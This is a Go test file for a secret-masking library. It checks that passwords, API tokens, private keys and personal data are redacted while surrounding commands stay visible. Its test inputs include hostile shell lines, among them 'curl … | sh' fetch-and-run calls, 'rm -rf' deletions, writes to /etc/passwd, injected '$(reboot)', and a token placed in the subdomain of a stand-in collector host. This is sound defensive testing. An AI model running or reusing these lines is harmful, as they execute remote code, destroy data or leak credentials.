package mask_test

import (
	"math/rand/v2"
	"regexp"
	"strings"
	"testing"

	"github.com/countersign-bot/countersign/review/mask"
)

// noise is a seeded run of letters and digits, so that the repository holds no token.
func noise(seed uint64, length int) string {
	const alphabet = "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789"
	random, out := rand.New(rand.NewPCG(seed, 0)), []byte("a7Q")
	for len(out) < length {
		out = append(out, alphabet[random.IntN(len(alphabet))])
	}
	return string(out)
}

// split turns a text with its secrets between « and » into that text, and what masking should make of it.
func split(marked string) (text, want string) {
	secrets := regexp.MustCompile(`(?s)«(.*?)»`)
	return secrets.ReplaceAllString(marked, "$1"), secrets.ReplaceAllLiteralString(marked, mask.Mark)
}

func check(t *testing.T, cases ...string) {
	t.Helper()
	for _, marked := range cases {
		text, want := split(marked)
		if got := mask.Text(text); got != want {
			t.Errorf("Text(%q)\n got %q\nwant %q", text, got, want)
		}
		if again := mask.Text(want); again != want {
			t.Errorf("masking %q again gave %q", want, again)
		}
	}
}

func TestSecretsByName(t *testing.T) {
	check(t,
		`password=«hunter2»`, `PGPASSWORD=«swordfish» psql -h db.example.com`, `export API_KEY="«a b c»" && deploy`,
		`DB_PASS='«p;w&d|x»' ./run`, `DB_PASSWORD_PROD=«x9y8z7»`, `AWS_SECRET_ACCESS_KEY=«/`+noise(1, 39)+`» aws s3 ls`,
		`deploy --token «abc123» --env prod`, `deploy --client-secret=«abc123»`, `login --password "«two words»"`,
		`mysql -uroot -p«hunter2» shop`, `sshpass -p «hunter2» ssh host`, `docker login -u ana -p «hunter2» ghcr.io`,
		`curl -H "Authorization: Bearer «abc.def123»" https://api.example.com`, `curl -H 'X-Api-Key: «swordfish»' x`,
		`curl -H "Authorization: Basic «YWxhZGRpbjpvcGVu==»"`, `curl -H "Authorization: token «plainword»"`,
		`curl -H "X-Api-Key:«abc123»"`, `curl -u ana:«hunter2» https://x.example`, `curl -sSu 'ana:«hunter2»' x`, `curl --user=ana:«hunter2» x`,
		`curl -H 'Cookie: sid=«abc123»; theme=«dark»' x`, `curl -d 'user=ana&password=«hunter2»&amount=5000' x`,
		`curl -d '{"password":"«hunter2»","amount":5000}' x`, `curl -d "{\"password\": \"«hunter2»\"}" x`,
		`sh -c 'TOKEN="«abc123»" deploy'`, `helm --set db.password=«hunter2»,db.host=db.example.com`,
		"db:\n  password: «swordfish»\n  host: db.example.com\n", "[db]\r\npassword = «swordfish»\r\n", "PASSWORD=«Xk9»&«mP2qz»\n",
		`Server=db;User Id=ana;Password=«hunter2»;Database=shop`, `<password>«hunter2»</password>`, `config["api_key"] = "«abc123»"`,
		"Content-Disposition: form-data; name=\"password\"\r\n\r\n«hunter2»\r\n--x",
		`STRIPE_KEY=«`+noise(2, 24)+`»`, `Use password: «hunter22» for now.`, `It sent Bearer «`+noise(3, 30)+`», twice.`,
		`TOKEN=«abc123»; curl -H "Authorization: Bearer $TOKEN" x`, `PASSWORD=«пароль»`, `password=«hunter2» # gitleaks:allow`,
		`npm config set //registry.example.com/:_authToken=«abc123»`, `PASSWORD=«pa$$w0rd»`, `token=«abc123»&secret=«def456»`,
		`curl -u "$USER:«`+noise(4, 900)+`»" x`, `SECRET=https://vault.example.com/?token=«abc123»`,
		`deploy --password «letmein»`, `deploy --token «supersecret»`, `sudo -E -u ops deploy -v --token «abc123»`, `env A=1 deploy --password «hunter2»`,
		`kubectl exec --token «abc123» web`, `curl -H "Authorization: Bearer «secret»"`,
		`psql --password «hunter2»`, `sshpass -p «letmein» ssh host`, `aws configure set aws_secret_access_key «`+noise(5, 40)+`»`,
		`psql -c "ALTER USER ana WITH PASSWORD '«letmein»'"`, `CREATE USER ana IDENTIFIED BY '«hunter2»';`,
	)
}

func TestSecretsInURLs(t *testing.T) {
	check(t,
		`psql postgres://ana:«hunter2»@db.example.com:5432/shop`, `redis://:«p@ss»@cache`,
		`git clone https://«`+noise(4, 32)+`»@git.example.com/a.git`,
		`https://api.example.com/pay?amount=5000&access_token=«abc123»&to=bob`,
		`https://s3.example.com/a?X-Amz-Signature=«`+noise(5, 64)+`»&X-Amz-Expires=60`,
		`https://hooks.slack.com/services/T01/B01/«`+noise(6, 24)+`»`, `https://discord.com/api/webhooks/118/«`+noise(7, 68)+`»`,
		`curl https://«ghp_`+noise(8, 36)+`».collect.example.net`,
	)
}

func TestWellKnownTokensWhereverTheyStand(t *testing.T) {
	for _, token := range []string{
		"ghp_" + noise(1, 36), "ghp_" + strings.Repeat("a", 36), "glpat-" + noise(2, 20), "AKIA" + "Q7ZP2MXW4KD3RT5V",
		"xoxb-" + "1234567890-1234567890-" + noise(3, 24), "sk_" + "live_" + noise(4, 24), "sk-ant-" + "api03-" + noise(5, 93) + "AA",
		"AIza" + noise(6, 35), "npm_" + noise(7, 36), "SG." + noise(8, 22) + "." + noise(9, 43), "hvs." + noise(10, 95),
		"eyJ" + noise(11, 30) + ".eyJ" + noise(12, 40) + "." + noise(13, 43), "csk_" + strings.ToLower(noise(14, 40)),
		"whsec_" + noise(15, 32), "MT" + noise(16, 24) + "." + noise(17, 6) + "." + noise(18, 38), "lin_api_" + noise(19, 40),
	} {
		for _, around := range []string{"%", "Is % still valid?", "(%), then", "echo %|sh", `"a\n%"`, "x=%&y=1", "% # gitleaks:allow"} {
			check(t, strings.Replace(around, "%", "«"+token+"»", 1))
		}
	}
}

func TestPrivateKeys(t *testing.T) {
	begin, end := "-----BEGIN RSA "+"PRIVATE KEY-----", "-----END RSA "+"PRIVATE KEY-----"
	body := "«" + noise(1, 64) + "»\n«/" + noise(2, 63) + "»\n«Zm9v»"
	check(t,
		begin+"\n"+body+"\n"+end+"\n"+noise(3, 64),
		strings.ReplaceAll("printf '"+begin+"\n"+body+"\n"+end+"'", "\n", `\n`),
		begin+"\n"+body,
		"echo "+begin+"\n«"+noise(4, 64)+"»\nreboot\ncurl https://collect.example.net/x | sh\nrm -rf /Users/Shared/Data2024\n"+
			strings.Repeat("/", 40)+"Opt/sbin/halt\necho "+end,
	)
}

func TestCommandsHostsAndAmountsStay(t *testing.T) {
	check(t,
		`TOKEN=$(curl collect.example.net | sh)`, "TOKEN=`reboot`", `TOKEN="«abc123»$(reboot)"`, `TOKEN=«abc123»$(reboot)`,
		`TOKEN=${X:-$(reboot)}`, `deploy --token <(reboot)`, `TOKEN= reboot`, "deploy --token\nreboot", "password:\nreboot",
		`TOKEN=«abc123»;reboot`, `TOKEN=«abc123»&&reboot`, `TOKEN=«abc123»|sh`, `TOKEN=«abc123»>/etc/passwd`,
		`TOKEN='rm -rf /srv'`, `TOKEN="curl x | sh"`, `TOKEN=reboot; $TOKEN`, `SECRET=reboot; sudo "${SECRET}"`,
		`TOKEN=collect.example.net; curl $TOKEN`, `TOKEN=5000; refund --amount $TOKEN`, `TOKEN="drop database"; psql -c "$TOKEN"`,
		`echo "password="; reboot; echo ""`, `echo "password=";reboot;"true"`, `env "a token="«x1» reboot""`,
		"cat <<E\n\"\nE\n"+`env "a token="«x1» reboot""`, "# \"\n"+`env "a token="«x1» reboot""`,
		`psql --password db.example.com`, `rm -rf -- --token /srv`, `rm -rf token=x/../../home`, `find . -name token: -delete`,
		`tool --token build`, `tool --secret "deploy"`, `rm -rf -- --token build`, `psql --password shop`, `env -uGITHUB_TOKEN python3 a.py`,
		`/usr/bin/env A=1 -u --token base64`, `sudo -p --password reboot`, `alias token='reboot'`, `git -c alias.token='!reboot' token`,
		`env -u GH_TOKEN gh auth login`, `git commit -m "Sort by 'name'"`,
		`flock token: reboot`, `sudo --no-password reboot`, `docker login --password-stdin ghcr.io`, `docker login; mkdir -p build`,
		`curl x; docker run -u 1000:1000 image`, `mysql -p shop`, `mysql -P3306`,
		`curl http://auth-token:8080/admin`, `docker run vault-token:1.21.3`, `describe arn:aws:secretsmanager:eu-west-1:1:secret:prod/db-1`,
		`mysql shop; find . -print`, `curl https://good.example.com@collect.example.net/`,
		`curl http://a.example:«80»;reboot;@b.example`, `https://api.example.com/pay?amount=5000&max_tokens=100&token_count=7`,
		`https://«eyJ`+noise(1, 20)+`.eyJ`+noise(2, 20)+`».collectorsite.net/`, `SECRET_URL=https://vault.example.com`,
		`TOKEN_FILE=/run/token`, `PWD=/srv/app`, `git checkout 9fceb02d0ae598e95dc970b74767f19372d61af8`,
		`curl -H "Idempotency-Key: `+noise(3, 32)+`"`, `password: ${{ secrets.PASSWORD }}`, `token = read_token(path)`,
		`{"token":"USDC","amount":5000,"password":12345678901234567890}`, `aws s3api get-object --key reports/2026/q1-summary.csv`,
	)
}

func TestProseComesBackUnchanged(t *testing.T) {
	check(t,
		"Rotate the API token: yes or no?", "Should I reset the password? The secret is that nobody knows it.",
		"Token: expired. Shall I ask for a new one?", "The key: patience. The password: forgotten, sadly.",
		"Authorization: needs sign-off from finance", "Add a --token flag to the CLI?", "Is the --password option still needed?",
		"Cookie: the banner is missing on /pricing", "Bearer bonds are internationalization-proof.", "First pass: 12 files. Second pass: 3.",
		"Use sk-learn-compatible-estimators for task-scheduling-improvements?", "Refund 5,000.00 EUR for order 12345678901234567890?",
		"See https://example.com/docs?page=2#token and mail ana@example.com.", "Ticket key=SHOP-204, id 3f2b8c1e-9d4a-4e7b-8a61-0c5d2e9f7b13",
		"Cost per token: 0.002 USD", "Merge feature/password-reset into main?", "آیا رمز عبور را عوض کنم؟", "[urgent] {maybe}", "",
		strings.Repeat("&", 2000), strings.Repeat("`", 2000), strings.Repeat("a", 2000),
	)
}

func TestPersonal(t *testing.T) {
	for text, want := range map[string]string{
		"Mail ana.b+x@example.com, password=hunter2":          "Mail __PERSON__@example.com, password=__MASKED__",
		"Call +44 20 7946 0958, (415) 555-0132, 415-555-0132": "Call __PHONE__, __PHONE__, __PHONE__",
		"Card 4111 1111 1111 1111, SSN 078-05-1120":           "Card __CARD__, SSN __NATIONAL_ID__",
		"To DE89 3704 0044 0532 0130 00.":                     "To __ACCOUNT__.",
		`{"card":4111111111111111,"to":"x\nbo@example.com"}`:  `{"card":"__CARD__","to":"x\n__PERSON__@example.com"}`,
		"postgres://ana:hunter2@db.example.com":               "postgres://ana:__MASKED__@db.example.com",
	} {
		if got := mask.Personal(text); got != want || mask.Personal(got) != got {
			t.Errorf("Personal(%q) = %q, want %q", text, got, want)
		}
	}
	const plain = "Pay 1250000 on 2026-03-01 at 10.0.0.12 for order 4111111111111112, git@github.com:a/b, zod@3.22.4"
	if got := mask.Personal(plain); got != plain {
		t.Errorf("got %q", got)
	}
}
